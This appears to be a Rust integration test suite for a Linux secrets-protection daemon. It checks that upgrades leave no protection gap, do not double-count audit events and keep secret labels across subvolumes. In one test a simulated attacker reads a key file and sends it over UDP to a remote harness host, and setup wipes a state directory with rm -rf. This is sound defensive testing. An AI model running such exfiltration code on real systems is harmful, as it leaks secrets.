//! The upgrade from the last release, with all protections at work.

use aya::programs::loaded_programs;
use nix::sys::signal::Signal;

use crate::calls::subject::{HONEST, run};
use crate::harness::far::{FAR, PORT};
use crate::harness::guest::EXT4;
use crate::harness::pins::PINS;
use crate::harness::prelude::*;
use crate::secrets::{PATHS, can, leaks};

pub fn trials() -> Vec<Trial> {
    trials![from_the_release: leaves_no_gap_and_nothing_behind, doubles_no_audit, moves_labels_to_subvolumes]
}

fn from_the_release(test: fn()) {
    enter(EXT4);
    // A test that has failed leaves its daemon.
    if sxnd::is_running() {
        sxnd::unload();
    }
    install("released-");
    must("rm -rf /var/lib/sxn");
    sxnd::start();
    test();
    sxnd::unload();
}

/// The profile is learned by the release, whose options are fewer.
fn hold_to_profile() {
    must(&format!(
        "sxnctl profile learn -o learned.toml --no-order -- subject {HONEST} < etc/config"
    ));
    sxnd::load("subject", &fs::read_to_string("learned.toml").unwrap());
}

fn upgrade() {
    sxnd::stop(Signal::SIGTERM);
    install("");
    sxnd::start();
}

fn install(prefix: &str) {
    for name in ["sxnd", "sxnctl"] {
        let built = std::env::current_exe().unwrap().with_file_name(format!("{prefix}{name}"));
        must(&format!("install {} /usr/bin/{name}", built.display()));
    }
}

fn in_kernel() -> (usize, usize, String) {
    let pins = must(&format!("ls {PINS}/maps; ls {PINS} | cut -d- -f1"));
    (attached_links(), loaded_programs().count(), pins)
}

fn leaves_no_gap_and_nothing_behind() {
    hold_to_profile();
    sxnd::load("keep", &format!("[secrets]\n{PATHS}\ntwin = false"));
    assert!(can(ROOT, "cp vault/key copy") && leaks("etc/config"));
    must("sxnctl tx begin open; sxnctl tx exec open -- cp etc/config etc/copy");
    assert!(exists(&format!("{PINS}/hubs-V1")));

    let links = Attacker::start();
    let calls = Attacker::repeating(|| {
        let results = run("libc:lseek stray:mkdir:harm");
        if results != "ok EPERM" {
            println!("the calls gave {results:?}");
        }
        Ok(results == "ok EPERM")
    });
    let sends = Attacker::repeating(|| Ok(!leaks("copy")));
    upgrade();
    assert!(links.finish() > 1);
    assert!(calls.finish() > 1);
    assert!(sends.finish() > 1);
    sxnctl("status").exits(0);
    must("echo more >> etc/config");
    sxnctl("tx commit open").exits(75).says("etc/config was changed outside");
    assert!(!leaks("copy"));

    let has_only_own_links = || {
        attached_links() as u64
            == sxnd::status().protections.iter().map(|one| one.hooks).sum::<u64>()
    };
    eventually("the old transaction's programs have gone", has_only_own_links);
    assert!(!exists(&format!("{PINS}/hubs-V1")));
    eventually("each program has a link", || loaded_programs().count() == attached_links());
    let upgraded = in_kernel();
    sxnd::unload();
    sxnd::start();
    eventually("a new start leaves the same", || in_kernel() == upgraded);
}

/// An audit ends no call, so the old and the new programs both see it.
fn doubles_no_audit() {
    // Other protections take over between the switch of the table and the turn of secrets.
    hold_to_profile();
    sxnd::load("keep", &format!("[secrets]\n{PATHS}\ntwin = false"));
    sxnctl("mode audit").exits(0);
    crate::harness::far::connect();
    plant("etc/secret", "home/loop");
    let events = Events::from_now();
    let leak = || {
        let key = fs::read("vault/key")?;
        std::net::UdpSocket::bind("0.0.0.0:0")?.send_to(&key, (FAR, PORT)).map(drop)
    };
    let attacker = Attacker::repeating(|| Ok(File::open("home/loop").is_ok() && act(ROOT, leak)));
    upgrade();
    let tries = attacker.finish();
    let all = events.all();
    let count = |rule: &str| all.iter().filter(|one| one.rule == rule).map(|one| one.count).sum();
    let [links, leaks, lost]: [u64; 3] = ["symlink", "leak", "loss"].map(count);
    assert_eq!(links + leaks + lost, 2 * tries, "{links} links, {leaks} leaks and {lost} lost");
    assert!(links <= tries && leaks <= tries && leaks > 0, "{links} and {leaks} of {tries}");
}

fn moves_labels_to_subvolumes() {
    let _unmount = crate::harness::faults::two_subvolumes();
    sxnd::load("keep", &format!("[secrets]\n{PATHS}\ntwin = false"));
    must("echo public > b/page");
    assert!(can(ROOT, "cp vault/key a/copy; mkdir a/old; cp vault/key a/old/copy; mv a/old a/new"));
    assert!(!leaks("b/page"), "the release takes one file for the other");
    upgrade();
    assert!(leaks("b/page") && !leaks("a/copy") && !leaks("a/new/copy"));
    sxnctl("secret why a/copy").says(&full("vault/key"));
}
